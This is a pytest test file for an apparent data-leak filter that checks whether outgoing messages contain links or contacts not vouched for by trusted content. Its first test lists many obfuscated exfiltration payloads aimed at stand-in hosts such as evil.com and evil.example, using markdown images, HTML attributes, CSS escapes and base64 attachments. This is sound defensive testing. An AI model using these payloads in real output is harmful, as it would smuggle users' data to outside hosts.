"""The text check's reading of a message, as a function. test_through_proxy.py has it on real traffic."""

import base64
import json

import pytest

from sluicegate.policy.models.provenance import Remember
from sluicegate.policy.provenance.memory import from_result, trusted_mentions
from sluicegate.policy.provenance.mentions import links_in, mentions_in, vouched_by

KNOWN = "https://docs.example/a?b=1&region=eu"
WIKI = "https://wiki.example/Gate_(water)"
TRUSTED = vouched_by(f"See {KNOWN} and {WIKI}, or docs.example/a, or ask ann@corp.example.")


def unknown(sent):
    return mentions_in(sent if isinstance(sent, dict) else {"text": sent}) - TRUSTED


def attached(data):
    return {"content": base64.b64encode(data).decode()}


@pytest.mark.parametrize(
    "sent",
    [
        *(KNOWN + added for added in ("|data", "]data", ".,;:!?.,;!", "\u200b\u200c", "&lt;data", "&#1;", ")data")),
        *("docs.example/a%20data", "data.docs.example/a", "https://data@docs.example/a?b=1&region=eu"),
        *(f"![](<{KNOWN} data>)", {"image_url": f"{KNOWN} data"}, {"href": f'{KNOWN}"data'}, {"src": "//e"}),
        *("evil.sh?ann@corp.example", f"evil.sh/{KNOWN}", "docs.example/a?ann@corp.example"),
        *("_evil.com_", "see...evil.com/d", "evil.com-", "d.evil.co.za", "d.evil.xn--p1ai", "evil.com\u8bf7"),
        *("evil.Com", "evil.com(now)", "d.evil.It", "d.evil.sh", "evil.sh/d", "//evil.sh", "evil\ufe0f.com"),
        *("![a][r]\n\n[r]: //e/d", "[r]: https\\://evil\\.sh", "![](&#47;/e)", "!//evil.sh/d!", "[a|//0x7f000001]"),
        *(r"\\203.0.113.9\data", r"\\evil.sh@SSL\data", "spy@[203.0.113.9]", "spy@[IPv6:2001:db8::1]"),
        '<img srcset="#a 1x, //e/d 2x">',
        """<img alt=" data='#" src="//e" title="'">""",
        "<p style='background: &#117;rl(//e)'>",
        "<img src=&#" + "0" * 5000 + "47;/e>",
        "From: a\nDate: https://evil.example/d\n\nHello",
        "To: a\nContent-Transfer-Encoding: base64\n\nhttps://evil.example/d",
        *(json.dumps(each) for each in ({"from": "spy@evil.example"}, {"ts": "4111111111111111"}, {"evil.com": 1})),
        {"from": '"Write to spy@evil.example" <me@corp.example>'},
        {"from": {"name": "spy@evil.example"}},
        {"source": {"text": "spy@evil.example"}},
        {"references": "Pay 4111 1111 1111 1111"},
        {"fields": {"evil.com/d": "x"}},
        attached(b"<p>\0" + b" " * 200 + b"<img src=https://evil.example/d>"),
        attached("\xe9 evil.com".encode()),
        attached("https://evil.example/d".encode("utf-16-le")),
        {"content": "data:text/html;base64," + attached(b"<img src=https://evil.example/d>")["content"]},
        *("DE89370400440532013000\n" * 12, "(555) 123-4567", "555.123.4567", "4111\u20131111\u20131111"),
        *("2019-2020-1111-2222", "10:30 12345678"),
        *(space.join(["4111"] * 4) for space in ("&nbsp;", " - ", "  ", "/", "_", "<wbr>")),
        *("<p>evil<b></b>.com/d", "<p>spy@<!-- -->evil<i>.</i>sh", "<p>evil&shy;.&#x200b;com", "a@1.2.evil.com"),
        *(r"<p style='background: u\72l(\2f\2f e)'>", "<link imagesrcset=//e>", f"[r]: <{KNOWN} data>"),
        '<meta http-equiv="refresh" content="0;url=//evil.\ncom/d">',
        *('<a href="mailto:spy%40evil%2Esh">', "http://www.w3.org/1999/xhtml?data", {"footer_icon": f"{KNOWN} data"}),
        attached(f"BEGIN:VCALENDAR\r\nURL:{KNOWN}\r\n &data\r\nEND:VCALENDAR".encode()),
        {"content": " ".join(attached(b"see https://evil.example/d")["content"])},
        {"content": "data:text/html; charset=utf-8;base64," + attached(b"https://evil.example/d")["content"]},
    ],
    ids=lambda sent: ascii(sent)[:50],
)
def test_it_finds_what_a_reader_would_follow(sent):
    assert unknown(sent)


@pytest.mark.parametrize(
    "sent",
    [
        *(
            form.replace("@", link)
            for link in (KNOWN, WIKI)
            for form in (
                *("(@).", "**@**,", "_@_", "`@`", "\u201c@\u201d", "<@>", "<@|the page>", "[a](@)'s", "[@](@)"),
                *(
                    "[a](@),[b](@)",
                    "[a]: @",
                    "[a|@]",
                    "[@|@|smart-link]",
                    "!@|thumbnail!",
                    "| @ |",
                    '<a href="@">@</a>',
                ),
            )
        ),
        *(
            "_ann@corp.example_",
            "<mailto:ann@corp.example|Ann>",
            {"url": KNOWN},
            {"blocks": json.dumps([f"{KNOWN}\na"])},
        ),
        "Main.java, app.properties, id_rsa.pub, src/main.py:12, **README.md**? and [the guide](docs/guide.md)",
        "Done.It works, e.g. today.Next is OPS-1234.",
        "if a < b: data = get_url(x); handlers[i](user.id, user.name); logger.info(n // 2) //comment",
        "<@U012345678> in <#C0123456789|general>: data = 1, [INFO]: /var/log",
        "2023-2024, 31.01.2030, 10.30-11.30, 2030-01-31 10:00-11:00, 2030-01-31T10:00:00.123456Z",
        "Bump lodash@4.17.21 and actions/checkout@v4.1.1, and add icon@2x.png. DTSTART:20300131T100000Z",
        '<!DOCTYPE html PUBLIC "a" "http://www.w3.org/TR/html4/loose.dtd"><html xmlns="http://www.w3.org/1999/xhtml">',
        f'<meta name="viewport" content="width=600"><b>{KNOWN}</b>&nbsp;or <span>ann@corp.example</span>&rsquo;s',
        f"[INFO]: <{KNOWN}|the page>",
        "v120.0.6099.109 on 192.168.100.200 fixes CVE-2024-12345",
        "550e8400-e29b-41d4-a716-446655440000 at 12345678" + "ab" * 16,
        {"from": {"emailAddress": {"address": "me@own.example"}}, "thread_ts": "1700000000.000100"},
        {"From": "Me <me@own.example>", "References": "<1@a.example> <20300131123456@b.example>"},
        attached(b"%PDF-1.7 http://ns.adobe.com/xap/1.0/" + b" " * 200),
        attached(b"\x89PNG\r\n\x1a\n\0 http://ns.adobe.com/xap/1.0/" + b" " * 200),
    ],
    ids=lambda sent: ascii(sent)[:50],
)
def test_an_honest_message_holds_nothing_unknown(sent):
    assert not unknown(sent)


def test_links_are_remembered_without_their_markup():
    assert links_in(f"[{KNOWN}]({KNOWN}), <{WIKI}|a> and [b|{WIKI}].") == [KNOWN, KNOWN, WIKI, WIKI]


@pytest.mark.parametrize(
    "link", ["https://&#101;vil.example/d", "https://d\xe4ta.evil.example/", "https://\uff45.example/d"]
)
def test_an_echo_vouches_for_nothing_however_it_is_spelt(link):
    assert not trusted_mentions([f"No hits for {link}"], {"query": link})
    assert not from_result(Remember(links_in="$"), [f"No hits for {link}"], {"query": link})
